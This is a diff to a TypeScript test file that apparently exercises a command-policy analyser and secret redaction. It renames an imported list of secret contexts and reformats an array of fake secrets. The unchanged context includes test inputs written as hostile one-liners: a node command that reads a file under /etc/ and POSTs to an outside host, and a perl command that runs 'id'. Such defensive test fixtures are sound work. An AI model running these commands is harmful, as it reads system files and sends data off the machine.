@@ -17,7 +17,7 @@ import {
   readLiteral,
 } from "../../../src/runtimes/mod.ts";
 import { parsePackageName } from "../../../src/supply-chain/releases/mod.ts";
-import { PLACES, TOKENS } from "../../../tests/base/redact/examples.ts";
+import { SECRET_CONTEXTS, TOKENS } from "../../../tests/base/redact/examples.ts";
 import { ofText, type Targets } from "../target.ts";
 
 const policy = builtInPolicy();
@@ -33,7 +33,10 @@ const INLINE = [
   `node -e 'require("fs").readFileSync(\`/etc/\${a}\`); fetch("https://example.com", {method: "POST"})'`,
   `perl -e 'system("id"); open(F, ">/tmp/a")'`,
 ];
-const SECRETS = [...PLACES.map((place) => place.replace("§", "fake-pass-4711")), ...TOKENS.map(([, token]) => token)];
+const SECRETS = [
+  ...SECRET_CONTEXTS.map((place) => place.replace("§", "fake-pass-4711")),
+  ...TOKENS.map(([, token]) => token),
+];
 const TIMES = ["2026-03-01T10:00:00.123+02:00", "2026-03-01", "7d"];
 
 /** The analyser turns a crash of its own into an effect. Only nesting that exhausts the stack is a reason for one. */
